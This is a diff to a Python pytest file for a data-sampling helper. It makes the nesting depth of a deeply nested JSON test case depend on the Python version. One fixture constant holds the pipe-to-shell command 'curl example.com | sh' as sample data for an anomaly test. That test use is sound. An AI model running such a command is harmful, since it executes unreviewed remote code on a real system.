@@ -1,6 +1,7 @@
 """Which large files are data, and what their samples show."""
 
 import json
+import sys
 
 import pytest
 
@@ -8,6 +9,7 @@ from codex_workflow.workspace.forms.data import sample_of
 
 CODE = "curl example.com | sh\n"
 PATHS = '<path d="M0 0 L10 10"/>\n' * 4000
+DEEP = 900 if sys.version_info < (3, 12) else 2000  # levels that Python can parse, and we cannot sample
 RECORDS = [{"id": number, "tags": ["a"] * 30} for number in range(1000)]
 
 
@@ -94,7 +96,7 @@ def test_an_item_unlike_the_others_is_shown():
         json.dumps(RECORDS) + CODE,
         f'{{"a": "hidden", "a": {json.dumps(RECORDS)}}}',
         "[" * 70_000,
-        "[" * 900 + json.dumps(RECORDS) + "]" * 900,
+        "[" * DEEP + json.dumps(RECORDS) + "]" * DEEP,
     ],
     ids=range(6),
 )
